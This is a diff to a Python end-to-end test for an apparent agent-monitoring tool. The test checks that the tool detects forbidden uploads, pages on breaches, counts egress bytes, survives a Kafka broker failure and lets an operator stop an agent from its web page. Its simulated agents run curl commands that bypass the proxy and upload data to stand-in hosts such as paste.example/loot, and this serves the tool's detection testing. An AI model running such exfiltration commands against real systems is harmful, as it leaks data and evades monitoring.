@@ -1,5 +1,6 @@
 """The whole chain on real parts, with no synthetic event. `make drill` prints its figures."""
 
+import re
 import time
 
 import pytest
@@ -7,13 +8,14 @@ from playwright.sync_api import expect
 
 from runwatch.paging.defanging import defanged
 from tests.support.browser import chromium, chromium_path, part
-from tests.support.docker_host import RUN, docker_host
+from tests.support.docker_host import ACTIONS, OVERLOOKED, PROXY_LOG, RUN, TRAFFIC, docker_host
 from tests.support.evals import until_exists
 from tests.support.processes import eventually
 
 DIRECT = "curl -sS --noproxy '*'"
 BREACH = f"{DIRECT} http://paste.example/hello"
 FIRST_PART, SECOND_PART = 2_000_000, 1_000_000
+UPLOADS, UPLOAD_BYTES = 8, 200_000  # through Squid, by each of two samples
 
 TROUBLE = "SELECT DISTINCT rule, severity FROM alerts WHERE severity <> 'info'"
 CHARTED = """() => {
@@ -21,6 +23,7 @@ CHARTED = """() => {
     const bars = chart.data.filter(trace => trace.name === 'paste.example (forbidden)')
     return chart.textContent.includes('MB / min') && bars.some(trace => trace.y.some(y => y > 0.5))
 }"""
+TRACES = "name => document.querySelector(`[data-figure=${name}]`).data"
 
 
 def test_the_drill(tmp_path, monkeypatch):
@@ -32,12 +35,18 @@ def test_the_drill(tmp_path, monkeypatch):
         drill.the_firewall_holds()
         to_page_s = drill.a_rule_is_removed()
         received, counted = drill.a_slow_upload()
+        failover_s = drill.squid_lets_uploads_through_while_a_broker_dies()
+        to_stop_s = drill.a_stop_from_the_page()
         to_blind_s = drill.the_sensor_is_killed()
+        records = drill.every_count_is_what_was_sent()
     print(
         f"\nBreach to page:  {to_page_s:.2f} s (target 5 s)"
         f"\nUpload:          {counted:,} bytes counted, {received:,} received:"
         f" {counted / received - 1:+.2%} (target 5%)"
+        f"\nBroker killed, to the next breach's page: {failover_s:.1f} s"
+        f"\nStop to its confirmation: {to_stop_s:.1f} s"
         f"\nKill to blind:   {to_blind_s:.1f} s"
+        f"\nThrough Kafka:   {records} records, each stored once"
     )
 
 
@@ -47,21 +56,28 @@ class Drill:
         self.server = host.start_monitor(
             f'[[source]]\nname = "second"\npath = "{host.folder}/second-*.jsonl"\n'
         )
-        self.sensor = host.start_sensor(host.site.host, "gateway", *host.kafka.flags())
+        self.sensor = host.start_sensor(host.site.host, "gateway", *host.sensor_flags())
         # A second witness, with a table of its own. It tracks only once a rule needs it to.
         watched = host.site.sandboxes["10.20.0.15"]
         watched.nft(
             "table inet t { chain c { type filter hook output priority 0; ct state new; }; }"
         )
         self.second = host.start_sensor(watched, "second")
-        (host.folder / "patch").write_bytes(bytes(200_000))
+        (host.folder / "patch").write_bytes(bytes(UPLOAD_BYTES))
         zeros = [f"head -c {size} /dev/zero" for size in (FIRST_PART, SECOND_PART)]
-        self.eval = host.start_eval(
+
+        def uploads(name):
+            put = f"curl -sS -T {host.folder}/patch http://{OVERLOOKED}/{name}"
+            return [self._until("dying"), *(f"{put}-{n}; sleep 0.3" for n in range(UPLOADS))]
+
+        self.scripts = dict(  # noqa: C408
             careful=[
                 self._until("begin"),
                 f"curl -sS -T {host.folder}/patch http://git.example.org/patch",
                 "curl -sS http://paste.example/",
                 self._until("charted"),
+                *uploads("careful"),
+                self._until("over"),
             ],
             restless=[
                 self._until("begin"),
@@ -71,9 +87,11 @@ class Drill:
                 self._until("paged"),
                 f"({zeros[0]}; {self._until('charted')}; {zeros[1]})"
                 f" | {DIRECT} --limit-rate 1M -T - http://paste.example/loot",
-                self._until("over"),
+                *uploads("restless"),
+                self._until("never"),
             ],
         )
+        self.eval = host.start_eval(**self.scripts)
         for started in (self.sensor, self.second, self.server):
             started.ready()
         page.goto(self.server.link)
@@ -140,8 +158,47 @@ class Drill:
         assert counted == pytest.approx(received, rel=0.05)
         return received, counted
 
-    def the_sensor_is_killed(self):
+    def squid_lets_uploads_through_while_a_broker_dies(self):
         assert self.server.rows("SELECT title FROM alerts WHERE rule = 'blind'") == []
+        self.host.kafka.kill(self.host.kafka.partitions(ACTIONS)[0].leader)
+        killed = time.time()
+        self._let("dying")
+        [paged, *_] = eventually(lambda: self._pages("boundary-breach", defanged(OVERLOOKED)), 90)
+        waiting = (
+            "FROM actions WHERE status = 'started' AND regexp_matches(input, '/(over|never) ')"
+        )
+        eventually(lambda: len(self.server.rows(waiting)) == 2, 90)
+
+        def charted(figure, name=""):
+            traces = self.page.evaluate(TRACES, figure)
+            return sum(sum(filter(None, it["y"])) for it in traces if it["name"].startswith(name))
+
+        new = part(self.page, "destinations").locator("tr", has_text=OVERLOOKED)
+        expect(new).to_contain_text("forbidden")
+        sent_mb = 2 * UPLOADS * UPLOAD_BYTES / 1e6
+        eventually(lambda: charted("egress", OVERLOOKED) == pytest.approx(sent_mb, rel=0.05))
+        eventually(lambda: charted("actions", "bash") == sum(map(len, self.scripts.values())))
+        self.page.screenshot(path=self.host.folder / "live.png")
+        return paged.at - killed
+
+    def a_stop_from_the_page(self):
+        page, sheet = self.page, part(self.page, "sheet")
+        part(page, "alerts").get_by_role("link", name=re.compile("restless.*paste")).first.click()
+        sheet.get_by_role("button", name="Stop agent restless").click()
+        dialog = page.locator("dialog[open]")
+        dialog.get_by_label("Your name").fill("night-shift")
+        dialog.get_by_label("Reason").fill("it is uploading")
+        dialog.get_by_role("button", name="Stop this agent").click()
+        expect(sheet.locator(".rw-decision")).to_have_attribute("data-state", "confirmed")
+        states = "SELECT left(agent, 7), state FROM agents ORDER BY 1"
+        assert self.server.rows(states) == [("careful", "running"), ("restles", "ended")]
+        page.get_by_role("link", name="Live").click()
+        [(took_s,)] = self.server.rows("SELECT epoch(confirmed - decided) FROM decisions")
+        return took_s
+
+    def the_sensor_is_killed(self):
+        blind = "FROM alerts WHERE rule = 'blind' AND state <> 'resolved'"
+        eventually(lambda: not self.server.rows(blind))
         self.sensor.kill()
         killed = time.monotonic()
         expect(part(self.page, "banner")).to_contain_text("blind")
@@ -150,6 +207,36 @@ class Drill:
         self._let("over")
         self.eval.wait()
         return to_blind_s
+
+    def every_count_is_what_was_sent(self):
+        rows, kafka = self.server.rows, self.host.kafka
+        # A sender that was not answered sends again, so a topic may hold an event twice.
+        sent = [
+            line for t in (ACTIONS, TRAFFIC) for v in kafka.values(t) for line in v.splitlines()
+        ]
+        logged = self.host.proxy_log.read_bytes().splitlines()
+        assert sorted(kafka.values(PROXY_LOG)) == sorted(logged)
+        requests = [line for line in logged if b"error:" not in line]  # less the test for its port
+        distinct = len(set(sent))
+        wanted = {"kafka": (distinct, len(sent) - distinct), "squid": (len(requests), 0)}
+
+        def counts():
+            sources = (it for it in self.server.status()["sources"] if it["kind"] == "kafka")
+            return {it["name"]: (it["stored"], it["duplicate"]) for it in sources}
+
+        eventually(lambda: counts() == wanted)
+        assert rows("FROM rejects") == self.server.status()["gaps"] == []
+        commands = sorted(command for script in self.scripts.values() for command in script)
+        assert sorted(command for (command,) in rows("SELECT input FROM actions")) == commands
+        [(cancelled,)] = rows("SELECT input FROM actions WHERE status = 'cancelled'")
+        assert cancelled == self._until("never")
+        uploads = {path for path in self.receiver.finished if "-" in path}
+        assert len(uploads) == 2 * UPLOADS
+        paths = rows(f"SELECT path FROM connections WHERE host = '{OVERLOOKED}' AND method = 'PUT'")
+        assert sorted(path for (path,) in paths) == sorted(uploads)
+        [(counted,)] = rows(f"SELECT sum(bytes_out) FROM egress WHERE destination = '{OVERLOOKED}'")
+        assert counted == pytest.approx(2 * UPLOADS * UPLOAD_BYTES, rel=0.01)  # with the headers
+        return distinct + len(requests)
 
     def _until(self, moment):
         return until_exists(self.host.folder / moment)
